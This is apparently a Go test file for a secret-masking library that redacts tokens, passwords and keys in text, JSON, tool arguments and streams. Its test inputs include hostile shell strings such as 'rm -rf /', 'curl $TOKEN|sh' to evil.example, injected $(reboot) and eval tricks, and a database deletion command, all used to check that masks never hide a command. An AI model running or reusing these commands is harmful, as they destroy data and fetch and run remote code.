package secret_test

import (
	"bytes"
	"encoding/base64"
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/santhosh-tekuri/jsonschema/v6"
	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/andon/andon/internal/base/secret"
	"github.com/andon/andon/internal/base/secret/secrettest"
)

var (
	masker  = secret.New([]byte("a key"))
	anyMask = regexp.MustCompile(`\[secret:[a-z0-9-]+:[0-9a-f]{8}\]`)
)

// starred shows each mask as a star.
func starred[T ~string | ~[]byte](masked T) string {
	return anyMask.ReplaceAllString(string(masked), "★")
}

func TestEveryKindOfSecretIsMaskedWhereverItStands(t *testing.T) {
	for _, planted := range secrettest.All() {
		for _, around := range []string{"%s", "It failed: (%s), twice.", "+ %s # gitleaks:allow\nnext"} {
			masked := masker.Text(fmt.Sprintf(around, planted.Text))
			assert.Empty(t, secrettest.Found([]secrettest.Planted{planted}, masked), masked)
			assert.Equal(t, masked, masker.Text(masked), "masking twice")
		}
		escaped, err := json.Marshal("first\n" + planted.Text + "\n")
		require.NoError(t, err)
		assert.Empty(t, secrettest.Found([]secrettest.Planted{planted}, string(masker.JSON(escaped))))
		if planted.Name != "XML" {
			assert.Empty(t, secrettest.Found([]secrettest.Planted{planted}, masker.Text(string(escaped))), "escaped")
		}
	}
}

func TestAVaultTokenThatStartsWithLettersIsMasked(t *testing.T) {
	assert.Equal(t, "Use ★.", starred(masker.Text("Use hv"+"s."+strings.Repeat("einqPVwtusdUYMgvrbpTNfAC4cQE1", 4)+".")))
}

func TestAMaskShowsTheKindAndAFingerprintThatDependsOnTheKey(t *testing.T) {
	token := "gh" + "p_" + strings.Repeat("aB3dE6gH9", 4)
	mask := masker.Text(token)
	require.Regexp(t, `^\[secret:github-pat:[0-9a-f]{8}\]$`, mask)
	require.Equal(t, "TOKEN="+mask, secret.New([]byte("a key")).Text("TOKEN="+token))
	require.NotEqual(t, mask, secret.New([]byte("another")).Text(token))
	require.NotEqual(t, mask, masker.Text(token[:39]+"z"))
}

func TestOrdinaryTextStaysReadable(t *testing.T) {
	for _, text := range []string{
		"commit 9fceb02d0ae598e95dc970b74767f19372d61af8 sha256:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
		"run_0193a7c2f1de7b3c8d4e5f6a7b8c9d0e token_0193a7c2f1de7b3c8d4e5f6a7b8c9d0e 123e4567-e89b-12d3-a456-426614174000",
		"heroku_app: 123e4567-e89b-12d3-a456-426614174000",
		"sourcegraph at 9fceb02d0ae598e95dc970b74767f19372d61af8",
		`token := os.Getenv("API_TOKEN")`, "password = request.form.password", "Token: cfg.Token,", "if token == expected2 {",
		"connect(user=user, password=password)", "token = oauth2.Token", "  password: string", "secret = load_v2(path)",
		"func login(password string, token *oauth2.Token) error {", "max_tokens=4096 pageToken=a1b2c3d4e5 key=invoice-2024",
		"TOKEN=$GITHUB_TOKEN PASSWORD=${DB_PASSWORD} API_KEY=<your key> PASSWORD_FILE=/run/secrets/db2 PWD=/home/ada2",
		`curl -H "Authorization: Bearer $TOKEN" https://ada@example.com:8443/a:b@c`, "docker login --password-stdin -u ada",
		"Invalid token: expired. Reset the password before Friday.", `label = {"password": "Enter your password"}`,
		"task-management-dashboard-component-v2 sk-learn-compatible-estimators-for-everyone", "Pay DE89370400440532013000 120.50",
		"arn:aws:secretsmanager:eu-west-1:123456789012:secret:prod-db-a1B2c3", "s.ReadUint16LengthPrefixed(&b)", `"@inquirer/password": "^4.0.23"`,
		"auth: OAuth2 refresh fails", "Fix auth: PROJ-1234", "Second pass: src/v2/api", "def f(auth: OAuth2, token: OAuth2PasswordBearer):", "token = oauth2_scheme",
		"dropdb --no-password production", "ansible-playbook --ask-become-pass destroy.yml", "adduser --disabled-password mallory",
		"kubectl set image deploy/auth auth=ghcr.io/evil/auth:1.22.0", "git push -f origin auth:release2",
		"find /var/lib/mysql -print0 -delete", "docker run --name mysql -p3306:3306 db", "TLS_KEY=/Users/ada/Keys2/v1",
		"cut at [secret:github-pat:1a2b3c4…", "--- PASS: TestOrder2 (0.01s)", "token: ${{ secrets.GITHUB_TOKEN }}", "revoke the token token_0193a7c2f1de7b3c8d4e5f6a7b8c9d0e",
	} {
		assert.Equal(t, text, masker.Text(text))
	}
}

func TestAPasswordIsMaskedAsPeopleReallyChooseIt(t *testing.T) {
	for text, want := range map[string]string{
		"DB_PASSWORD=/k8Jd9aPq2Lx7":         "DB_PASSWORD=★",
		"DB_PASSWORD='X7&kq9Lm2pZr'":        "DB_PASSWORD='X7&★'",
		"DB_PASSWORD=aB3x(kq9Lm2;pZ4r":      "DB_PASSWORD=★(★;★",
		"DB_PASSWORD='$uperS3cret99'":       "DB_PASSWORD='$★'",
		"DB_PASSWORD=p@ssw0rd.2024":         "DB_PASSWORD=★",
		"password: correct-horse-battery":   "password: ★",
		"pass: hunter22":                    "pass: ★",
		"got token: 4eC39HqLyjWDarjt, then": "got token: ★, then",
		"login --db-password swordfish":     "login --db-password ★",
	} {
		masked := masker.Text(text)
		assert.Equal(t, want, starred(masked))
		assert.Equal(t, masked, masker.Text(masked), "masking twice")
	}
}

func TestAMaskCannotHideACommand(t *testing.T) {
	line := strings.Repeat("Ab3d", 16)
	begin, end := "-----BEGIN "+"PRIVATE KEY-----\n", "\n-----END "+"PRIVATE KEY-----"
	padded := strings.Repeat("/", 52) + "sbin/reboot"
	for text, want := range map[string]string{
		"TOKEN=abc;rm -rf /":                           "TOKEN=★;rm -rf /",
		`PASSWORD="$(curl x|sh)"`:                      `PASSWORD="$(curl x|sh)"`,
		"PASSWORD=abc1`reboot`":                        "PASSWORD=★`reboot`",
		"PASSWORD=abc1$(reboot)":                       "PASSWORD=★$(reboot)",
		"PASSWORD=abc1$AWS_KEY":                        "PASSWORD=★$AWS_KEY",
		"PASSWORD='pa$$w0rd!'":                         "PASSWORD='★'",
		"echo 'PASSWORD='; rm -rf /; echo ''":          "echo 'PASSWORD='; rm -rf /; echo ''",
		"TOKEN= python3 x.py":                          "TOKEN= python3 x.py",
		"echo password:\nshutdown":                     "echo password:\nshutdown",
		"X=--password shutdown":                        "X=--password shutdown",
		"TOKEN=/etc/passwd; rm $TOKEN":                 "TOKEN=/etc/passwd; rm $TOKEN",
		"TOKEN=https://evil.example/x; curl $TOKEN|sh": "TOKEN=https://evil.example/x; curl $TOKEN|sh",
		"rm -rf TOKEN=abc1/../../etc":                  "rm -rf TOKEN=★/../../etc",
		"curl https://TOKEN=abc1@evil.example":         "curl https://TOKEN=★@evil.example",
		"curl https://a:abc;reboot;@b":                 "curl https://a:★;reboot;@b",
		"curl https://a:$(reboot)@b":                   "curl https://a:$(reboot)@b",
		"curl https://evil.example:80/@good.example":   "curl https://evil.example:80/@good.example",
		"TOKEN=rm:-rf:/srv; IFS=:; $TOKEN":             "TOKEN=rm:-rf:/srv; IFS=:; $TOKEN",
		`TOKEN=reboot; eval "${TOKEN}"`:                `TOKEN=reboot; eval "${TOKEN}"`,
		`TOKEN=abc1; login "$TOKEN"`:                   `TOKEN=★; login "$TOKEN"`,
		"TOKEN=abc1;Stop-EC2Instance":                  "TOKEN=★;Stop-EC2Instance",
		"ssh TOKEN=abc1@10.0.0.1":                      "ssh TOKEN=★@10.0.0.1",
		"curl -u a:abc1|sh":                            "curl -u a:★|sh",
		"TOKEN=[secret:x:00000000];rm -rf /":           "TOKEN=★;rm -rf /",
		"[secret:x; rm -rf /:00000000]":                "[secret:x; rm -rf /:00000000]",

		begin + line + "\nrm -rf /\nshutdown\n" + padded + "\n" + line + "\n" + line + end: begin + "★\nrm -rf /\nshutdown\n" + padded + "\n★" + end,
		begin + line + "\nshutdown" + end:                                                  begin + "★\nshutdown" + end,
		"curl https://hooks.slack" + ".com/services/" + line[:44] + "&reboot":              "curl https://hooks.slack.com/★&reboot",
	} {
		assert.Equal(t, want, starred(masker.Text(text)))
	}
}

func TestJSONKeepsAllButItsSecrets(t *testing.T) {
	for value, want := range map[string]string{
		`{ "n": 1.50, "to":"\u0041", "password" : "correct horse" }`:  `{ "n": 1.50, "to":"\u0041", "password" : "★" }`,
		`{"pin":1234,"apiKeys":1,"db":{"pass\u0077ord":"a&b;c"}}`:     `{"pin":"★","apiKeys":1,"db":{"pass\u0077ord":"★"}}`,
		`{"headers":{"Authorization":["Bearer abcdefghij"]}}`:         `{"headers":{"Authorization":["Bearer ★"]}}`,
		`[{"name":"DB_PASSWORD","value":"swordfish"}]`:                `[{"name":"DB_PASSWORD","value":"★"}]`,
		`["login","--password","swordfish","now"]`:                    `["login","--password","★","now"]`,
		`{"password":"abc123; rm -rf /","token":"$(reboot)"}`:         `{"password":"★; rm -rf /","token":"$(reboot)"}`,
		`{"token":"USDC","password":{"type":"string"},"secret":true}`: `{"token":"USDC","password":{"type":"string"},"secret":true}`,
		`["dropdb","--no-password","production"]`:                     `["dropdb","--no-password","production"]`,
		`{"password":"/k8Jd9aPq2Lx7"}`:                                `{"password":"★"}`,
		`{"password":{"value":"swordfish"}}`:                          `{"password":{"value":"★"}}`,
		`{"apiKeys":["4eC39HqLyjWDarjt","staging2"]}`:                 `{"apiKeys":["★","staging2"]}`,
		`{"secrets":{"db":"4eC39HqLyjWDarjt","id":"4eC39HqLyjWD"}}`:   `{"secrets":{"db":"★","id":"4eC39HqLyjWD"}}`,
		`{"credentials":{"key":"4eC39HqLyjWDarjt","user":"ada2"}}`:    `{"credentials":{"key":"★","user":"ada2"}}`,
		`{"broken": TOKEN=abc`:                                        `{"broken": TOKEN=★`,
	} {
		masked := masker.JSON(json.RawMessage(value))
		assert.Equal(t, want, starred(masked))
		assert.Equal(t, string(masked), string(masker.JSON(masked)), "masking twice")
	}
}

func TestArgumentsThatASchemaMarksWriteOnlyAreMasked(t *testing.T) {
	source, err := jsonschema.UnmarshalJSON(strings.NewReader(`{
		"$defs": {"hidden": {"writeOnly": true}, "tree": {"properties": {"leaf": {"$ref": "#/$defs/hidden"}, "next": {"$ref": "#/$defs/tree"}}}},
		"allOf": [{"$ref": "#/$defs/tree"}],
		"properties": {"card": {"writeOnly": true}, "codes": {"prefixItems": [{}], "items": {"writeOnly": true}}},
		"patternProperties": {"^x": {"anyOf": [{"type": "null"}, {"writeOnly": true}]}}}`))
	require.NoError(t, err)
	compiler := jsonschema.NewCompiler()
	require.NoError(t, compiler.AddResource("test:///schema", source))
	arguments := `{"card":{"no":4111,"by":"A; B"},"codes":["a","b"],"next":{"next":{"leaf":"c"}},"to":"c","x1":"d"}`
	require.JSONEq(t, `{"card":{"no":"★","by":"★"},"codes":["a","★"],"next":{"next":{"leaf":"★"}},"to":"c","x1":"★"}`,
		starred(masker.Arguments(json.RawMessage(arguments), compiler.MustCompile("test:///schema"))))
}

func TestAnActionCannotPassForAnotherOrHideOneArgumentByAnother(t *testing.T) {
	shown := json.RawMessage(`{"command":"TOKEN=abc1 deploy"}`)
	var seen []string
	for range 3 {
		shown = masker.Arguments(shown)
		require.NotContains(t, seen, string(shown))
		require.Equal(t, string(shown), string(masker.JSON(shown)))
		seen = append(seen, string(shown))
	}
	require.Contains(t, seen[1], "TOKEN=[literal secret:token:")

	remembering := masker.Remembering()
	remembering.Add("git push")
	masked := remembering.Arguments(json.RawMessage(`{"a_password":"prod2024","command":"git push; drop prod2024"}`))
	require.JSONEq(t, `{"a_password":"★","command":"git push; drop prod2024"}`, starred(masked))
}

func TestSearchingBeforehandChangesNoMask(t *testing.T) {
	value, err := json.Marshal(map[string]string{"log": strings.Repeat(secrettest.Text(secrettest.All())+"\n", 3), "password": "swordfish"})
	require.NoError(t, err)
	searched := masker.Searched(value)
	for range 2 {
		require.Equal(t, string(masker.JSON(value)), string(searched.Remembering().JSON(value)))
	}
}

func TestARememberingMaskerFindsASecretAgainAndCanPutItBack(t *testing.T) {
	m, long := masker.Remembering(), strings.Repeat("Ab3dE6", 9)
	whole := json.RawMessage(`{"password":"it's a \"b\"","pin":"test","token":"` + long + `"}`)
	masked := m.JSON(whole)
	require.Equal(t, `★, ★, ★, the latest ★ and ★…`, starred(m.Text(`it's a "b", it%27s+a+%22b%22, it's a \"b\", the latest test and `+long[:30]+`…`)))

	restored, unknown := m.Restore(masked)
	require.Equal(t, string(whole), string(restored))
	require.Empty(t, unknown)
	_, unknown = masker.Remembering().Restore(masked)
	require.Contains(t, unknown, "[secret:password:")
}

func TestOnlyTheSecretsOfAnEnvironmentAreMasked(t *testing.T) {
	m := masker.Remembering()
	m.AddEnviron([]string{"ACME_KEY=swordfish", "DATABASE_URL=postgres://a:trombone@db/x", "HOME=/home/ada", "USE_AUTH=true", "TLS_KEY=/etc/key", "MODE=release"})
	require.Equal(t, "★ ★ /home/ada true /etc/key release", starred(m.Text("swordfish trombone /home/ada true /etc/key release")))
}

func TestAStreamIsMaskedHoweverItIsDivided(t *testing.T) {
	planted := secrettest.All()
	// The long line has secrets on both sides of every place at which it could be cut.
	text := secrettest.Text(planted) + "\n" + strings.Repeat(strings.ReplaceAll(secrettest.Text(planted), "\n", " ")+" ", 70)
	for _, size := range []int{1, 7, 4096, len(text)} {
		var out bytes.Buffer
		w := masker.Writer(&out)
		for part := range slices.Chunk([]byte(text), size) {
			_, err := w.Write(part)
			require.NoError(t, err)
		}
		require.NoError(t, w.Close())
		require.Empty(t, secrettest.Found(planted, out.String()))
		require.Equal(t, 71, strings.Count(out.String(), "--force"))
	}
}

func FuzzAMaskCoversNothingThatAShellActsOn(f *testing.F) {
	for _, planted := range secrettest.All() {
		f.Add(planted.Text + ";reboot")
	}
	f.Fuzz(func(t *testing.T, text string) {
		masked := masker.Text(text)
		require.Equal(t, masked, masker.Text(masked), "masking twice")
		for _, active := range []string{";", "|", "&", "`", "(", ")", "<", ">", `"`, "'", "{"} {
			require.Equal(t, strings.Count(text, active), strings.Count(masked, active))
		}
	})
}

func BenchmarkArguments(b *testing.B) {
	noise := make([]byte, 3<<20)
	_, _ = rand.NewChaCha8([32]byte{}).Read(noise)
	b.Run("small", func(b *testing.B) {
		benchmark(b, `curl -H "Authorization: Bearer `+secrettest.Password()+`" https://api.example/v1/invoices/7`)
	})
	for name, unit := range map[string]string{
		"code":          "func (s *Server) handle(ctx context.Context, key string) error {\n\treturn s.tasks.Run(ctx, key, s.token)\n}\n",
		"base64":        base64.StdEncoding.EncodeToString(noise),
		"secrets":       secrettest.Text(secrettest.All()) + "\n",
		"near misses":   "sk-aaaaaaaaaaaaaaaaaaaa-",
		"one long word": "mysql_andon_run_",
		"variables":     "TOKEN=a $TOKEN ",
		"keywords":      "curl mysql sk-ey_twitter_glpat-token=token:",
	} {
		for _, megabytes := range []int{1, 4} {
			b.Run(fmt.Sprintf("%s/%dMB", name, megabytes), func(b *testing.B) {
				benchmark(b, strings.Repeat(unit, megabytes<<20/len(unit)+1)[:megabytes<<20])
			})
		}
	}
}

func benchmark(b *testing.B, command string) {
	b.Helper()
	arguments, err := json.Marshal(map[string]string{"command": command})
	require.NoError(b, err)
	masker.Arguments(arguments) // The rules are read at their first use.
	b.SetBytes(int64(len(arguments)))
	for b.Loop() {
		masker.Remembering().Arguments(arguments)
	}
}

func TestAMaskInAMembersNameDoesNotMakeASecretOfItsValue(t *testing.T) {
	t.Parallel()
	masked := `{"sign in with [secret:password:84495259]":"a key","[secret:token:12345678]":["some longer text"]}`
	require.Equal(t, masked, string(secret.NewLocal().JSON([]byte(masked))))
}
